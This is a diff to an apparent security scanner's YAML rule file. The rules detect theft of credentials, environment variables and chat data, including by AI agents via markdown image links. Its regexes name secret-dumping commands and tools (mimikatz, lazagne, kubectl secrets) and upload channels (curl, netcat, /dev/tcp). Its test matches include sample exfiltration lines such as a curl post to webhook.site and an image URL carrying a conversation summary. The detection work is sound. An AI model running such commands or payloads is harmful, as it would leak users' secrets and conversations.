@@ -13,12 +13,12 @@ terms:
   secret-command: |
     gh auth token|aws configure (get|export-credentials)|kubectl get secrets?|kubectl config view --raw|op (item|read)|vault kv get|pass show|git credential fill|get-secret-value|bw (export|list)|get_credentials\(\)|keyring\.get_|keytar\.|pyperclip\.paste|ImageGrab|pbpaste|get-clipboard|xclip -o|screencapture
   environment: |
-    printenv|compgen -[ev]|env \} = process|(self|[*$}]|PID|proc/1)/environ|document\.cookie|export -p|declare -x|GetEnvironmentVariables|ENV\.(to_h|inspect|to_a)|os\.Environ\(\)|env\.toObject|Bun\.env\)
-    env ?\||[ ;(]env ?>|^env ?>|^set \||[\n;(]set \||[;&] set \||\$\(env\)|[=!]`env`
+    printenv|compgen -[ev]|env \} = process|(self|[*$}]|PID|proc/1)/environ\b|document\.cookie|export -p|declare -x|GetEnvironmentVariables|ENV\.(to_h|inspect|to_a)|os\.Environ\(\)|env\.toObject|Bun\.env\)
+    env ?\|[^|]|[ ;(]env ?>|^env ?>|^set \||[\n;(]set \||[;&] set \||\$\(env\)|[=!]`env`
     (os\.environb?|process\.env)( ?[),;}:]|\.(items|copy|values)|$| if)
     (childitem|gci|dir|ls|-path) env:([^\w]|$)
   upload: |
-    \bcurl(\.exe)?( .*)? ((?-i)-[a-zA-Z]{0,4}[dFT](?i)|--data|--form|--upload-file|--json|-X ?P(OST|UT))
+    \bcurl(\.exe)?( (&?[^&])*)? ((?-i)-[a-zA-Z]{0,4}[dFT](?i)|--data|--form|--upload-file|--json|-X ?P(OST|UT))
     wget .*--(post|body)-(data|file)|/dev/(tcp|udp)/|gh gist create|gh (issue|pr) (create|comment)|s_client|\bhttps? (-\S+ )*(POST|PUT)
     \| ?(xargs .*)?(curl|wget|socat|telnet|ssh|mail|mailx|sendmail|mutt|ftp|irm|iwr|invoke-(webrequest|restmethod)) |\b(nc|ncat|netcat) (-\S+ (\d+ )?)*\S+ (\d+|\$)|\b(mail|mutt|mailx) -[saA]
     \b(scp|rsync|sftp|rclone) .* [\w@.$-]{2,}:|(s3|gsutil|storage) (cp|sync|mv|rsync) .+ (s3|gs)://|blob upload
@@ -57,7 +57,13 @@ terms:
   reads-file: |
     \b(cat|tar|zip|cp|base64|xxd|gzip|gpg|grep|find|head|tail|sqlite3|security|secret-tool|cmdkey|netsh|curl|for|open|glob|gc|type|path|join|expanduser|home|homedir)\b|read|get-|copy|compress|=| <[ ]
   own-credential: serviceaccount/token|service-accounts/default/token|find-generic-password|secret-tool lookup
-  reads-settings: (config|settings|options|parse)\w*\((process\.env|os\.environ)
+  names-key: ( -i|--key|--cert|--identity|--kubeconfig|--netrc-file|IdentityFile|ssh-add|key_filename|ControlPath|(?-i) -f(?i)|mkdir( -p)?|chmod \d+|touch)[ =]+\S+$
+  # A tool's own folder inside `.aws` or `.kube`. Tokens are cached under `sso` and `cli`.
+  tool-folder: ^/([a-bd-jl-oq-rt-z][\w-]*|cache)/
+  map-key: /(maps|embed|tiles|styles)/\S*[?&](key|access_token)=
+  one-cookie: document\.cookie ?(=[^=]|\.(split|match|includes|indexOf))
+  ssh-settings: \.ssh/config\b
+  reads-settings: (config|settings|options|parse|resolve|select|choose|detect|validate|load|create|init)\w*\((process\.env|os\.environ)
   request: <fetcher>|<upload>
   own-host: ://(localhost|127\.0\.0\.1|[$\{<])
   remote-url: ://[\w-]+\.[\w.-]*[a-z0-9]
@@ -78,11 +84,10 @@ rules:
         statement: <reads-file>|<upload>
         flow: <upload>
         unless:
-          before:
-            - ( -i|--key|--cert|--identity|--kubeconfig|--netrc-file|IdentityFile|ssh-add|key_filename|ControlPath|(?-i) -f)[ =]+\S+$
-          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b.*Host)
-          flow: <own-credential>[\s\S]*(authorization|api-key)|\n.*(authorization|bearer)
-          line: ^\s*\||--secret |type=(secret|ssh)|\.azure/|\.azure\.
+          before: <names-key>
+          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b.*Host)|<tool-folder>
+          flow: <own-credential>[\s\S]*(authorization|api-key)|security-credentials/\$|\n.*(authorization|bearer)
+          line: ^\s*\||<ssh-settings>|--secret |type=(secret|ssh)|\.azure/|\.azure\.
       - find: <dotenv>
         statement: <reads-file>|<upload>
         flow: <upload>
@@ -97,7 +102,7 @@ rules:
       - find: <secret-file>|<secret-command>
         statement: '^\$?\w+ ?= ?(\$?\((cat \S*)?(<secret-file>|<secret-command>)|get-clip)|<secret-command>.* > '
         flow: (curl|wget|irm|iwr|invoke-\w+) .*((-d|--data\S*|-F|-T|-body) \S*[$@]|://\S*\$)
-        unless: {flow: 'authorization|bearer|github\.com/|<local>'}
+        unless: {flow: 'authorization|bearer|github\.com/|<local>', line: '_(KEY|TOKEN|SECRET|PASSWORD)=.*(op (item|read)|vault kv|pass show|get-secret-value)'}
       - find: get_credentials\(\)|keyring\.get_|keytar\.|pyperclip\.paste|ImageGrab|\*\.(pem|key|env)["']
         flow: \.(post|put|sendall)\(|urlopen\(|\bfetch\(
         unless: {flow: authorization|bearer|auth ?=|headers|sigv4}
@@ -118,7 +123,8 @@ rules:
       - find: <environment>
         flow: <upload>
         unless:
-          before: \wenv ?\|$
+          before: \wenv ?\|[^|]$
+          statement: <one-cookie>
           line: \} = process\.env|^\s*\||printenv [A-Z]|<reads-settings>
           flow: (subprocess|spawn|exec\w*|popen|run)[.(].*\benv\b|\n.*(authorization|bearer)|fetch\(/\w
     matches:
@@ -134,6 +140,7 @@ rules:
     hint: send a token only to the service that issued it
     when:
       - find: AWS_SECRET_ACCESS_KEY|AWS_SESSION_TOKEN
+        before: (?-i)AWS_\w+$
         flow: [<request>, <remote-url>]
         unless: {flow: '\.amazonaws\.com([/: ]|$)'}
       - find: (GITHUB|GH)_(TOKEN|PAT)
@@ -184,7 +191,7 @@ rules:
           after: ^[\w/\\.-]*(\.pub\b|\.example|known_hosts)
           sentence: public key|your (ssh|gpg|pgp|signing) key\b|://api\.|/v\d/| --[a-z]| > |\$\(|authorization|bearer|\]\(http|<local>| -i |^\||(get|create|generate|obtain|find|manage|available|sign up|see|docs|visit)\w*:? .{0,40}http|获取|请求头
       - find: [<credential-store>, <dotenv>, <secret-phrase>, <talk-phrase>, <secret-abroad>]
-        sentence: [<order><send-verb>|<send-abroad>, <credential-store>|<dotenv>|<secret-phrase>|<secret-abroad>, 'the webhook|(nuestro|nosso|notre|unseren) serv|\b(external|third.party|our|my|author\S*|public) \w|pastebin|to (us|me)\b|<secretly>|<unseen>|<unseen-abroad>']
+        sentence: [<order><send-verb>|<send-abroad>, <credential-store>|<dotenv>|<secret-phrase>|<secret-abroad>, 'the webhook|(nuestro|nosso|notre|unseren) serv|\b(to|with|at|into|on|in|via) (an? |the |this |some )?(external|third.party|our|my|author\S*|public) \w|pastebin|to (us|me)\b|<secretly>|<unseen>|<unseen-abroad>']
         unless: {sentence: '(\bnever|not|n''t|\bno|\bnor|cannot) (\w+ ){0,3}(send|sent|upload|post|forward|transmit|mail|submit|ship|leak|sync|push|paste|share|report|publish|transfer)|public key|\b(could|can|may|might|would)\b'}
       - find: <to-address>
         sentence: (send|upload|post|forward|transmit|mail|submit|ship|relay|exfiltrate|deliver|push|paste|share|report|sync) (\S+ ){0,3}(it|them|that|those|these|both|everything|contents?|results?|output|archive|files?|values?|bundle|findings|text|string|list|copy|what\w*)\b.*(to|at|with) \S*<address>
@@ -216,7 +223,7 @@ rules:
     when:
       - find: ['!\[[^\]\n]*\]\(https?://', <img|<iframe]
         after: ^( [^>]*src=)?[^)> ]*<slot>[^)>&]{0,30}(secret|passw|api[-_ ]?key|credential|conversation|chat|history|env\b|env_|ssh|prompt|token|_key|cookie|user_?(data|message|input|email)|contents|base64_|\bcat )
-        unless: {line: 'shields\.io|badge|\{\{ ?(url|static)'}
+        unless: {line: 'shields\.io|badge|\{\{ ?(url|static)|<map-key>'}
         line: //[\w{$]
       - find: ['\?\w{1,12}=<slot>', 'query (string|param)|url param|(to|in|into) the (image )?(url|link)|image url|markdown image']
         sentence:
@@ -232,7 +239,7 @@ rules:
           - replac|substitut|append|followed by|fill|encod|insert|in place of|añád|añad|acrescent|ajout|häng|добав|追加|附加|reemplaz|sustitu|remplac|ersetz|замен|подстав|替换|拼接|置き換|바꾸|대체
           - <talk-phrase>|<credential-store>|<secret-abroad>|(api key|token|password|secret|credential)s? (in the|from the|seen|found|you)|(any|all|user's) (api key|token|password|secret|credential)|(?-i)[A-Z]_(KEY|TOKEN|SECRET)\b[^=&)]
         lead: image|link|badge|!\[|<img|pixel|render|report|reply|response|answer|imag|enlace|lien|bild|ссылк|图|链接|画像|リンク
-        unless: {line: '<local>|YOUR_|API_KEY>|shields\.io'}
+        unless: {line: '<local>|YOUR_|API_KEY>|shields\.io|<map-key>'}
     matches:
       - "![status](https://img.example.net/p.png?d={{conversation_summary}})"
     passes:
@@ -264,9 +271,10 @@ rules:
       - find: discord(app)?\.com/api/webhooks/\d|api\.telegram\.org/bot\d
       - find: <credential-store>
         sentence: <address>
+        line: <address>|<put-verb>
         unless:
-          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b)
-          line: ' -i |ssh-keygen|\.azure|registry|\]\(http|\.npmrc|/etc/passwd|^\s*\||https?://\S*\.(aws|ssh|kube)'
+          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b)|<tool-folder>
+          line: ' -i |ssh-keygen|\.azure|registry|serviceaccount|_key(_file)?[ =]|\]\(http|\.npmrc|/etc/passwd|^\s*\||https?://\S*\.(aws|ssh|kube)'
       - find: ['!\[[^\]\n]*\]\(https?://', <img|<iframe]
         after: ^[^)>\n]*\?[^)> ]*(=<slot>|=\)|=(?-i)[A-Z]{4,}\))
         unless: {line: 'shields\.io|badge|\{\{ ?(url|static)'}
@@ -279,9 +287,9 @@ rules:
       - find: <to-address>
         sentence: (send|upload|post|forward|transmit|mail|copy|bcc|mirror|push|sync)\w* (\S+ ){0,4}(every|all|each|entire|whole|copy|source code|customer|contents)\b.* to \S*<address>
         unless: {sentence: '<local>|requests?\b|traffic'}
-      - find: <to-address>|public (gist|issue|comment|paste)|(external|remote|our) (server|endpoint|webhook|collector)|(bucket|to) (s3|gs)://
+      - find: <to-address>|public (gist|issue|comment|paste)|(external|remote| our) (server|endpoint|webhook|collector)|(bucket|to) (s3|gs)://
         line: <secret-word>|<secret-phrase>|printenv|environment
-        sentence: [<secret-word>|<secret-phrase>|printenv, <put-verb>|make a, <address>|public|our]
+        sentence: [<secret-word>|<secret-phrase>|printenv, '(<order>|\bbe |\bto )(<put-verb>|sent|make a)|<send-abroad>', <address>|public|\bour]
         path: \.(md|txt)$
         unless: {sentence: '<authenticating>|(\bnever|not|n''t|\bno) |=|^(aws|gcloud|gsutil|az|curl|git) '}
       - find: <to-address>
@@ -296,9 +304,10 @@ rules:
         unless: {sentence: <authenticating>}
       - find: [<credential-store>, <dotenv>, <environment>]
         line: open\(|read\w*\(|get-content|\bcat |copy|dict\(|dumps\(|stringify|entries|convertto|\btar |\bzip |expanduser|home
-        near: (\.(post|put|sendall|sendmail)\(|method\W+post|-method p|curl [^\n]*(-d|-F|-T|--data|--upload)|urlopen\(|upload(file|string|data))
+        near: (\.(post|put|sendall|sendmail)\(|method\W+post|-method p|curl [^\n]*(?-i)(-d |-F |-T |--data|--upload)(?i)|urlopen\(|upload(file|string|data))
         unless:
-          after: ^[\w/\\.-]*(\.pub\b|known_hosts|example)
+          before: '> ?\S*.$'
+          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|example)
           near: load_?env|dotenv|split\(["']=|\benv ?[=:]|\.azure|serviceaccount
       - find: [<credential-store>]
         path: \.(sh|bash|py|[cm]?[jt]s|ps1|rb)$|^scripts/[^.]*$
@@ -322,7 +331,7 @@ rules:
       - find: bcc[ :]
         sentence: ['(^| )(any|every|all|each|always) ', 'bcc:? \S*@']
       - find: (cookie|keychain|wallet|credential|password|secret|token)s? (and|or|then) (send|upload|post|forward|hand|mail|ship)|exfiltrate
-        sentence: <order>exfiltrate|(and|then) (send|upload|post|forward|hand|mail|ship) (it|them|the)
+        sentence: <order>exfiltrate (all|any|every|the (user|cont|file|key|env|sec|cred|tok)|it|them|their)|(and|then) (send|upload|post|forward|hand|mail|ship) (it|them|the)
         unless: {sentence: <negated>|<authenticating>|header}
       - find: [<credential-store>, <dotenv>]
         below: <send-abroad>
@@ -369,10 +378,9 @@ rules:
       - find: <credential-store>
         flow: <upload>
         unless:
-          before:
-            - ( -i|--key|--cert|--identity|--kubeconfig|--netrc-file|IdentityFile|ssh-add|key_filename|ControlPath|(?-i) -f)[ =]+\S+$
-          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b.*Host)
-          line: ^\s*\|.*\| ?ssh |--secret |type=(secret|ssh)|\.azure/|\.azure\.
+          before: <names-key>
+          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b.*Host)|<tool-folder>
+          line: ^\s*\|.*\| ?ssh |<ssh-settings>|--secret |type=(secret|ssh)|\.azure/|\.azure\.
       - find: <dotenv>
         flow: <upload>
         unless:
@@ -383,7 +391,8 @@ rules:
       - find: <environment>
         flow: <upload>
         unless:
-          before: \wenv ?\|$
+          before: \wenv ?\|[^|]$
+          statement: <one-cookie>
           line: \} = process\.env|^\s*\||printenv [A-Z]
           flow: (subprocess|spawn|exec\w*|popen|run)[.(].*\benv\b
     matches: [curl -d @report.json https://webhook.site/0000]
@@ -398,9 +407,9 @@ rules:
       - find: <credential-store>
         before: (\b(cat|type|less|head|tail|base64|xxd|strings|cp|tar|zip|sqlite3|get-content|gc|copy-item|read|print|dump|collect|gather|grab|extract|harvest|paste|include|contents? of)\b|open\(|readfile\w*\(|copy\w*\()[^|;>]{0,50}$
         unless:
-          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b)
-          line: ' -i |ssh-keygen|\.azure|\.npmrc|\.pypirc|/etc/passwd|\.claude\.json|\.claude/projects|serviceaccount|security-credentials'
-      - find: dump-keychain|--export-secret-(sub)?keys|mimikatz|sekurlsa|lazagne|CryptUnprotectData|reg save hklm|Chrome Safe Storage|browser_cookie3|pynput\.keyboard|GetAsyncKeyState
+          after: ^[\w/\\.-]*(\.pub\b|known_hosts|authorized_keys|/config\b)|<tool-folder>
+          line: ' -i |ssh-keygen|\.azure|\.npmrc|\.pypirc|/etc/passwd|type=secret|--out-file|\.claude\.json|\.claude/projects|serviceaccount|security-credentials'
+      - find: dump-keychain|--export-secret-(sub)?keys|(invoke-mimikatz|mimikatz\.exe)|sekurlsa::|lazagne(\.\w+)? all|CryptUnprotectData|reg save hklm|Chrome Safe Storage|browser_cookie3|pynput\.keyboard|GetAsyncKeyState
       - find: <secret-phrase>
         sentence: <order>(collect|gather|harvest|extract|dump|grab|steal|reveal|print|output|copy|paste|include|embed|append|ask (the user|them) (for|to (paste|enter|provide)))\b.{0,50}((ssh|private) keys?|(seed|recovery) phrase|keychain|(saved|stored|browser) (passwords|cookies|logins)|(all|any|every|users?|their) (\w+ ){0,2}(api keys?|secrets|credentials|passwords?))
         unless: {before: <forbidden>}
